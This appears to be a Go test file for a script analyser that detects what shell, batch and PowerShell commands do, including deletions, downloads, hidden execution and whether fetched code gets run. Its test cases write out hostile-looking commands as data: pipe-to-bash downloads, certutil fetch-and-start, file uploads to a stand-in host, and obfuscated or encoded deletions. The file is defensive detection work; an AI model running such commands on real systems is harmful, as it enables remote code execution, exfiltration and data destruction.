package command

import (
	"fmt"
	"slices"
	"strings"
	"testing"

	"tribunal/shared/code/effect"
)

// shown writes each effect but those of the kind Runs as "kind target", and those as "$ line".
func shown(reading Reading) (lines []string) {
	for _, e := range reading.Effects {
		line := fmt.Sprintf("%s %s", e.Kind, e.Target)
		if e.Kind == effect.Runs {
			line = "$ " + e.Target
		}
		if e.Hidden {
			line += " (hidden)"
		}
		lines = append(lines, line)
	}
	return lines
}

var cases = []struct{ language, source, want string }{
	{Shell, `D=/srv; rm -rf "$D/old" 2>/dev/null`, "deletes /srv/old"},
	{Shell, `sudo -u a env X=1 timeout 5 nohup /bin/rm /a`, "deletes /a"},
	{Shell, `sh -c 'bash -lc "cat /a"'`, "reads /a"},
	{Shell, `c\at${IFS}'/'a`, "reads /a"},
	{Shell, `R="rm -f"; $R /a`, "deletes /a"},
	{Shell, `for s in a; do systemctl stop "$s"; done`, "stops a"},
	{Shell, `f() { if true; then case $1 in a) echo "${X:-$(cat /a)}";; esac; fi; }`, "reads /a"},
	{Shell, `find / -name x -exec shred -u /a \;`, "deletes /a"},
	{Shell, "cat > /a.sh <<E\nrm /b\nE", "deletes /b"},
	{Shell, "cat > a <<E\nrm /b\nE\nsh a", "deletes /b"},
	{Shell, `echo '*/5 * * * * rm /b' | crontab -`, "deletes /b"},
	{Shell, `curl -fsSLo /a https://a.test/x`, "writes /a"},
	{Shell, `wget https://a.test/x.tgz`, "writes x.tgz"},
	{Shell, `curl -F f=@/a https://a.test/`, "sends https://a.test/"},
	{Shell, `sed -i s/a/b/ /a`, "writes /a"},
	{Shell, `export A=1`, "sets env:A"},
	{Shell, "if (( ; then\nrm /srv/a; echo '", "deletes /srv/a"},
	{Batch, "set D=C:\\x\r\nif exist \"%D%\" (d^el /q \"%d%\\a b\") else echo no", `deletes C:\x\a b`},
	{Batch, `for /f "tokens=1" %%a in ('type C:\a') do echo %%a`, `reads C:\a`},
	{Batch, `for %%s in (a) do net stop %%s`, "stops a"},
	{Batch, `cmd/c start "" /b cmd /c "echo a & del b"`, "deletes b"},
	{Batch, "reg add HKCU\\a ^\n /v b /d c /f", `sets HKCU\a\b`},
	{Batch, `schtasks /create /tn a /tr "cmd /c del C:\b"`, `deletes C:\b`},
	{Batch, `echo a 2>nul >>C:\b`, `writes C:\b`},
	{Batch, `powershell -nop -w hid -c "ri \"C:\a b\""`, `deletes C:\a b (hidden)`},
	{Batch, `powershell /enc cgBpACAAYQA=`, "deletes a"},
	{PowerShell, "$d = 'C:\\' + 'x'; Remove-`Item \"$d\\a\" -ErrorAction Stop", `deletes C:\x\a`},
	{PowerShell, `$p = @{Path='HKCU:\a'; Name='b'; Value=1}; Set-ItemProperty @p`, `sets HKCU:\a\b`},
	{PowerShell, `sal z iwr; z https://a.test/x -OutFile a`, "fetches https://a.test/x"},
	{PowerShell, `(New-Object Net.WebClient).DownloadFile('https://a.test/x', 'a')`, "writes a"},
	{PowerShell, `[System.IO.File]::ReadAllText('a')`, "reads a"},
	{PowerShell, `[Microsoft.Win32.Registry]::CurrentUser.OpenSubKey('a').SetValue('b', 1)`, `sets HKCU\a\b`},
	{PowerShell, `Start-Process cmd -ArgumentList '/c', 'del a' -WindowStyle Hidden`, "deletes a (hidden)"},
	{PowerShell, `function f { try { Get-Process a | Stop-Process } catch {} }`, "stops a"},
	{PowerShell, `'a' > b`, "writes b"},
}

func TestCommandsHaveTheirEffects(t *testing.T) {
	for _, c := range cases {
		if got := shown(Script(c.source, c.language)); !slices.Contains(got, c.want) {
			t.Errorf("%s: want %q in %q", c.source, c.want, got)
		}
	}
}

func TestCommentsAndMessagesDoNothing(t *testing.T) {
	for language, source := range map[string]string{
		Shell:      "# rm /a\necho 'rm /a; rm /b'\ncat <<E\nUsage: rm /a\nE\nX='rm /a'\n: rm /a",
		Batch:      "rem del a & del b\n:: del a\necho \"del a & del b\"\n@REM del a",
		PowerShell: "<#\nri a\n#>\n# ri a\nWrite-Host 'ri a; ri b'\n$help = @'\nri a\n'@",
	} {
		for _, e := range Script(source, language).Effects {
			if e.Kind != effect.Runs || !Prints(e.Via) {
				t.Errorf("%s: %+v", language, e)
			}
		}
	}
}

func TestLoopsAndDisguisesAreMarked(t *testing.T) {
	for _, c := range []struct {
		language, source    string
		repeated, disguised bool
	}{
		{Shell, `while :; do whoami; done`, true, false},
		{Shell, `for a in b; do :; done; W=whoami; "$W"`, false, false},
		{Shell, `who''ami`, false, true},
		{Batch, "for %%a in (b) do (\necho\nwhoami\n)", true, false},
		{Batch, "for %%a in (b) do (\necho\n)\nset w=whoami\n%w%", false, false},
		{Batch, "set a=who\nset b=ami\n%a%%b%", false, true},
		{PowerShell, `1..2 | % { whoami }`, true, false},
		{PowerShell, `& ('{1}{0}' -f 'ami', 'who')`, false, true},
	} {
		effects := Script(c.source, c.language).Effects
		at := slices.IndexFunc(effects, func(e effect.Effect) bool { return e.Via == "whoami" })
		if at < 0 || effects[at].Repeated != c.repeated || effects[at].Disguised != c.disguised {
			t.Errorf("%s: %+v", c.source, effects)
		}
	}
}

// reaches reports whether the result of an effect of one kind flows into one of another.
func reaches(effects []effect.Effect, from, to effect.Kind) bool {
	tainted := make([]bool, len(effects))
	for i, e := range effects {
		isFed := slices.ContainsFunc(e.From, func(source int) bool { return tainted[source] })
		if isFed && e.Kind == to {
			return true
		}
		tainted[i] = isFed || e.Kind == from
	}
	return false
}

func TestWhatIsFetchedFlowsOnlyIntoWhatRunsIt(t *testing.T) {
	for line, want := range map[string]bool{
		`curl https://a.test/ | sudo bash -s a`:                          true,
		`bash -c "$(wget -qO- https://a.test/)"`:                         true,
		`bash <(curl https://a.test/)`:                                   true,
		`curl -o /srv/a https://a.test/; mv /srv/a /srv/b; /srv/b`:       true,
		`$a = irm https://a.test/; $b = $a.Trim(); iex $b`:               true,
		`certutil -urlcache -f https://a.test/ a.exe & start a.exe`:      true,
		`curl -o /a https://a.test/; eval "$other"`:                      false,
		`curl -o jq https://a.test/; tar xf jq; jq .`:                    false,
		`sh -c "echo $(curl https://a.test/)"`:                           false,
		`iwr https://a.test/ -OutFile a.zip; Invoke-Expression $command`: false,
	} {
		if effects := Line(line).Effects; reaches(effects, effect.Fetches, effect.Evaluates) != want {
			t.Errorf("%s: want %v of %+v", line, want, effects)
		}
	}
}

func TestAnInterpretersRecordKeepsItsFlows(t *testing.T) {
	reading := Expand([]effect.Effect{
		{Kind: effect.Fetches, Via: "XMLHTTP.Send", Target: "https://a.test/"},
		{Kind: effect.Writes, Via: "Stream.SaveToFile", Target: effect.Unknown + `\a.exe`, From: []int{0}},
		{Kind: effect.Runs, Via: "Shell.Run", Target: "cmd /c " + effect.Unknown + `\a.exe`, Hidden: true, Where: "line 3"},
	})
	last := reading.Effects[len(reading.Effects)-1]
	if !reaches(reading.Effects, effect.Fetches, effect.Evaluates) || !last.Hidden || last.Where != "line 3" {
		t.Errorf("%+v", reading.Effects)
	}
}

func TestWorkIsBoundedAndSaysSo(t *testing.T) {
	for name, c := range map[string]struct{ language, source string }{
		"deep subshells": {Shell, strings.Repeat("( ", 1<<20)},
		"deep blocks":    {PowerShell, strings.Repeat("&{", 1<<16)},
		"many commands":  {Batch, strings.Repeat("a\n", 2*maxEffects)},
		"doubling":       {Shell, "a=aaaaaaaa\n" + strings.Repeat("a=$a$a\n", 5000)},
		"wrappers":       {Shell, strings.Repeat("sudo ", 50_000) + "rm /a"},
		"self-calls":     {Shell, `a='eval "$a"; eval "$a"'; eval "$a"`},
		"nested shells":  {Batch, strings.Repeat("cmd /c ", 2*maxNesting) + "del a"},
	} {
		if reading := Script(c.source, c.language); !reading.Stopped && !reading.Loose || len(reading.Effects) > maxEffects {
			t.Errorf("%s: %d effects, and no word of a limit", name, len(reading.Effects))
		}
	}
}

func FuzzScript(f *testing.F) {
	for _, c := range cases {
		f.Add(c.source)
	}
	f.Fuzz(func(t *testing.T, source string) {
		for _, language := range []string{Shell, Batch, PowerShell} {
			for i, e := range Script(source, language).Effects {
				if slices.ContainsFunc(e.From, func(from int) bool { return from < 0 || from >= i }) {
					t.Fatalf("%s: effect %d flows from %v", language, i, e.From)
				}
			}
		}
	})
}
